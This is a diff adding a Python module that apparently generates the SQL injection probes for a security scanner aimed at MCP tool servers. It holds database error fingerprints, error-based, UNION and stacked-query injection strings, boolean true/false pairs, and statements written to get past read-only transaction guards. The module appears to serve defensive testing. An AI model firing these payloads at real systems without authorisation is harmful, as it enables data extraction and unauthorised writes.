@@ -1,0 +1,98 @@
+"""The SQL that the sql-injection check sends. None of it changes or removes existing rows."""
+
+import re
+from collections.abc import Iterator
+
+from mcp_assay.engine.checks.computed import PRODUCT
+
+ENGINES = {
+    "sqlite": re.compile(
+        r"(?i)sqlite|unrecognized token|near \".{0,80}\": syntax|no such (table|col)"
+    ),
+    "postgresql": re.compile(
+        r"(?i)postgres|psycopg|at or near \"|(relation|column) \".{0,80}\" does not exist"
+        r"|invalid input syntax for"
+    ),
+    "mysql": re.compile(
+        r"(?i)mysql|mariadb|error in your SQL syntax|Unknown column|'.{0,80}' doesn't"
+    ),
+    "duckdb": re.compile(r"(?i)duckdb|(Parser|Catalog|Binder) Error"),
+}
+SQL_ERROR = re.compile(
+    r"(?i)sqlite|unrecognized token|syntax error|no such (?:table|column)|at or near|SQL syntax"
+    r"|(?:relation|column) .{0,80} does not exist|unknown column|table .{0,80} doesn't exist"
+    r"|(?:parser|catalog|binder) error|unterminated quoted|incomplete input|\bsql\b"
+)
+
+# Each fails on purpose, with the product in its message.
+_THROUGH_ERROR = {
+    "sqlite": f"json_extract('1',{PRODUCT})",
+    "postgresql": f"CAST('x'||({PRODUCT}) AS int)",
+    "duckdb": f"CAST('x'||({PRODUCT}) AS int)",
+    "mysql": f"extractvalue(1,concat(0x7e,{PRODUCT}))",
+}
+_VALID_ONLY_IF_EQUAL = "(SELECT tN.c FROM (SELECT EMPTY AS c) t{{a}})"
+MAX_COLUMNS = 8
+
+READ = f"SELECT {PRODUCT} AS x"
+WRITE = f"CREATE TABLE {{{{token}}}} AS {READ}"
+READ_BACK = "SELECT x FROM {{token}}"
+DISGUISED_WRITES = (
+    f"COMMIT; {WRITE}",
+    f"SELECT 1; {WRITE}",
+    f"SELECT 1; COMMIT; {WRITE}",
+    f"/* SELECT */ {WRITE}",
+    f"-- SELECT\n{WRITE}",
+    f"({WRITE})",
+    f"{READ} INTO {{{{token}}}}",
+    f"WITH t AS (SELECT 1) {READ} INTO {{{{token}}}}",
+    f"EXPLAIN ANALYZE {WRITE}",
+    f"SELECT 1; COMMIT; SET default_transaction_read_only=off; BEGIN READ WRITE; {WRITE}; COMMIT",
+    f"PRAGMA query_only=0; {WRITE}",
+)
+
+
+def computing(value: str, engines: list[str]) -> Iterator[str]:
+    """Values that make the database multiply, wherever in a statement they land."""
+    yield f"(SELECT {PRODUCT} AS x) t -- "
+    yield f"{value}'||({PRODUCT})||'"
+    for failing in dict.fromkeys(_THROUGH_ERROR[engine] for engine in engines):
+        yield f"{value}'||{failing}||'"
+        yield f"(SELECT {failing})"
+        yield f"(SELECT {failing} AS x) t -- "
+        for closing in ("'", '"', "", "')", "`"):
+            yield f"{value}{closing} OR 1={failing} -- "
+    for closing in ("'", "", '"'):
+        for count in range(1, MAX_COLUMNS + 1):
+            # Every column holds the product, so it shows whichever of them the tool prints.
+            column = f"({PRODUCT})" if "postgresql" not in engines else f"concat({PRODUCT})"
+            yield f"{value}{closing} UNION SELECT {','.join([column] * count)} -- "
+    for closing in ("'", "", "')", '"'):
+        yield f"{value}{closing}; SELECT {PRODUCT} -- "
+
+
+def pairs(value: str, *, thorough: bool, widening: bool) -> Iterator[tuple[str, str]]:
+    """A true and a false form that differ in one number only.
+
+    `widening` allows conditions that match more rows than the ordinary call does.
+    """
+    forms = [f"{value}'||{_VALID_ONLY_IF_EQUAL}||'".replace("EMPTY", "''")]
+    if widening:
+        forms.append(f"{value}' OR {{{{a}}}}=N OR 'x'='y")
+    if thorough or value.isdigit() or ".found." in value:
+        forms.append(f"{value} AND {{{{a}}}}=N")
+    if thorough:
+        forms += [
+            f"{value}' AND {{{{a}}}}=N -- ",
+            f'{value}" AND {{{{a}}}}=N AND "x"="x',
+            f"{value} WHERE {{{{a}}}}=N -- ",
+            f'{value}" WHERE {{{{a}}}}=N -- ',
+            f"{value}` WHERE {{{{a}}}}=N -- ",
+            f"{value}]  WHERE {{{{a}}}}=N -- ",
+            _VALID_ONLY_IF_EQUAL.replace("EMPTY", "1"),
+            f"{_VALID_ONLY_IF_EQUAL} t -- ".replace("EMPTY", "1"),
+            f"ASC, {_VALID_ONLY_IF_EQUAL}".replace("EMPTY", "1"),
+        ]
+    for form in forms:
+        true, false = (re.sub(r"(?<=[t=])N\b", number, form) for number in ("{{a}}", "{{b}}"))
+        yield true, false
